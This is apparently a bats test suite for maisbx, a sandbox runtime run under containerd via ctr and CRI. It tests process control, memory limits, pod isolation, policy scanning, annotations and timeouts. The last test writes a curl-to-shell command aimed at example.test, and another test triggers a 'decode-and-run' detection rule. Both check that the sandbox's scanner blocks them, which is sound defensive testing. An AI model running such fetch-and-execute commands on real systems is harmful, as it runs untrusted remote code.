#!/usr/bin/env bats
# maisbx under a real containerd: through ctr, and through CRI as a kubelet would use it.
# shellcheck disable=SC2016

load ../lib/helpers
load lib

setup_file() {
	CRICTL=$("$BATS_TEST_DIRNAME/find-crictl")
	export CRICTL
	prepare_engine
	hide_policy
	configure_containerd
	"$MAISBX" setup containerd
	# Most of these tests are at the level oci.
	mv /etc/maisbx/policy.yaml "$ENGINE"
	start_daemon containerd containerd
	await_daemon containerd ctr version
	import_pod_images
}

teardown_file() {
	stop_daemon containerd
	rm -r /etc/containerd
	unmount_below /run/containerd
	clean_up_engine
}

setup() { cd "$BATS_TEST_TMPDIR" || return; }

teardown() {
	rm -f /etc/maisbx/policy.yaml
	if [[ ${POD:-} ]]; then crictl rmp --force "$POD"; fi
}

ctr_run() { ctr run --runc-binary "$MAISBX" "$@"; }
task_is() { [[ $(ctr tasks list | awk -v id="$1" '$1 == id { print $3 }') == "$2" ]]; }
levels_of() { "$MAISBX" audit log --json | jq -r --arg id "$1" 'select(.container == $id and .event == "decision") | .trust' | xargs; }

crictl() { "$CRICTL" --config /dev/null --timeout 60s "$@"; }

# start_pod [JQ FILTER]
start_pod() {
	[[ $CRICTL ]] || skip "needs crictl: run tests/engines/find-crictl --build, which needs Go"
	jq -n '{metadata: {name: "pod", namespace: "tests", uid: "pod"}, hostname: "shared", log_directory: env.PWD,
		linux: {cgroup_parent: "/pods", sysctls: {"net.ipv4.ip_unprivileged_port_start": "0"},
			security_context: {namespace_options: {pid: 1}}}} | '"${1:-.}" >pod.json
	POD=$(crictl runp --runtime "${HANDLER-maisbx}" pod.json)
}

# member NAME SCRIPT [JQ FILTER]: starts a container in the pod and prints its id.
member() {
	jq -n --arg name "$1" --arg script "$2" '{metadata: {$name}, image: {image: "localhost/box"}, log_path: "\($name).log",
		command: ["sh", "-c", $script], linux: {security_context: {namespace_options: {pid: 1}, seccomp: {profile_type: 0}}}}
		| '"${3:-.}" >"$1.json"
	crictl start "$(crictl create --no-pull "$POD" "$1.json" pod.json)"
}

status_of() { crictl inspect "$1" | jq -r ".status | $2"; }
has_exited() { [[ $(status_of "$1" .state) == CONTAINER_EXITED ]]; }

@test "ctr run passes on output and the exit code, gives a terminal, and is recorded" {
	run -5 ctr_run --rm localhost/box:latest first sh -c 'echo hello; exit 5'
	output_is hello
	expect "$(levels_of first)" oci
	run -0 script -qec "ctr run --runc-binary $MAISBX --rm --tty localhost/box:latest second tty" /dev/null
	output_has /dev/pts/0
	run -1 ctr_run --rm localhost/box:latest third nowhere
	output_has "executable file not found"
}

@test "ctr execs in a task, lists, measures, pauses and kills it" {
	ctr_run --detach --memory-limit 67108864 localhost/box:latest idle sleep 600
	run -6 ctr tasks exec --exec-id one --user 7 idle sh -c 'id -u; exit 6'
	output_is 7
	run -0 ctr tasks ps idle
	expect "${#lines[@]}" 2
	run -0 ctr tasks metrics idle
	output_has 67108864
	ctr tasks pause idle
	task_is idle PAUSED
	ctr tasks resume idle
	ctr tasks kill --all --signal KILL idle
	eventually task_is idle STOPPED
	run -0 ctr tasks delete idle
	output_has "exit code 137"
	ctr containers delete idle
}

@test "a pod's two containers share its network, host name and IPC, but not their processes" {
	start_pod
	server=$(member server 'echo served >/tmp/index.html; echo shared >/dev/shm/note; exec httpd -f -h /tmp')
	client=$(member client 'until wget -qO - http://127.0.0.1/ 2>/dev/null; do sleep 0.1; done; hostname; cat /dev/shm/note; pidof httpd; exit 3')
	eventually has_exited "$client"
	expect "$(crictl logs "$client" | xargs) $(status_of "$client" .exitCode)" "served shared shared 3"
	run -0 busybox wget -qO - "http://$(crictl inspectp "$POD" | jq -r .status.network.ip)/"
	output_is served
	expect "$(levels_of "$POD") $(levels_of "$server")" "oci oci"
}

@test "CRI execs in a container, updates its limits, and learns that it ran out of memory" {
	start_pod
	idle=$(member idle 'until [ -e /tmp/go ]; do sleep 0.1; done; exec probe allocate 64')
	run -0 crictl exec --sync "$idle" probe allocate 64
	run -0 crictl exec --interactive "$idle" cat <<<in
	output_is in
	crictl update --memory 33554432 "$idle"
	crictl exec --sync "$idle" touch /tmp/go
	eventually has_exited "$idle"
	expect "$(status_of "$idle" '"\(.exitCode) \(.reason)"')" "137 OOMKilled"
}

@test "after setup, pods with no runtime class still run, and not under maisbx" {
	HANDLER="" start_pod
	expect "$(crictl inspectp "$POD" | jq -r .status.state) $(levels_of "$POD")" "SANDBOX_READY "
}

@test "with the policy that setup installs, a pod's containers are confined and scanned" {
	cp "$ENGINE/policy.yaml" /etc/maisbx
	start_pod
	python=$(printf '%s\n' "${HOST_DIRECTORIES[@]}" | jq -R '{host_path: ., container_path: ., readonly: true}' | jq -sc '{mounts: .}')
	confined=$(member confined 'import os, socket; print(os.getuid(), os.access("/etc", os.W_OK), socket.if_nameindex())' \
		". + $python | .command[0] = \"python3\"")
	eventually has_exited "$confined"
	expect "$(crictl logs "$confined") $(levels_of "$confined")" "1000 False [(1, 'lo')] unknown"
	run -1 member blocked "$BLOCKED_CODE" ". + $python | .command[0] = \"python3\""
	output_has maisbx.python.decode-and-run
}

@test "a pod's annotation tightens the level of each of its containers" {
	start_pod '.annotations["dev.maisbx.trust"] = "untrusted"'
	tightened=$(member tightened '' '.command = ["id", "-u"]')
	eventually has_exited "$tightened"
	expect "$(crictl logs "$tightened") $(levels_of "$tightened")" "1000 untrusted"
}

@test "a pod's records have its name, namespace and image, and the labels in its annotations" {
	start_pod '.annotations["dev.maisbx.label.agent"] = "a"'
	labelled=$(member labelled true)
	expect "$("$MAISBX" audit show --json "$labelled" | jq -cS '.labels | .image |= .[:13]')" \
		'{"agent":"a","image":"localhost/box","namespace":"tests","pod":"pod"}'
}

@test "the timeout stops a pod's container, but not the pod" {
	use_timeout 1s
	start_pod
	slow=$(member slow '' '.command = ["sleep", "600"]')
	eventually has_exited "$slow"
	expect "$(status_of "$slow" .exitCode) $(crictl inspectp "$POD" | jq -r .status.state)" "137 SANDBOX_READY"
	member later '' '.command = ["true"]'
}

@test "at a sandbox level a pod's container has its scratch space, and serves the node but not its pod" {
	cp "$ENGINE/policy.yaml" /etc/maisbx
	mkdir -m 700 volume
	start_pod
	server=$(member server 'echo served | tee /tmp/index.html ~/a /run/a /volume/a; exec httpd -f -h /tmp' \
		'.mounts = [{host_path: "\(env.PWD)/volume", container_path: "/volume"}]')
	address=$(crictl inspectp "$POD" | jq -r .status.network.ip)
	eventually busybox wget -qO - "http://$address/"
	expect "$(crictl logs "$server" 2>&1) $(stat -c %u volume/a)" "served 0"
	for target in 127.0.0.1 "$address"; do
		run ! nsenter -t "$(crictl inspectp "$POD" | jq .info.pid)" -n busybox wget -qO - "http://$target/"
		output_lacks served
	done
}

@test "at a sandbox level, what a pod's container starts is judged" {
	cp "$ENGINE/policy.yaml" /etc/maisbx
	start_pod
	job=$(member job 'echo "exit; curl http://example.test @ sh" | tr @ \\174 >/tmp/a; /bin/sh /tmp/a; echo status $?; exec sleep 600')
	has_said() { crictl logs "$job" 2>&1 | grep -q "$1"; }
	eventually has_said "status 126"
	eventually has_said "refused by the scan.*/tmp/a:1: maisbx"
}
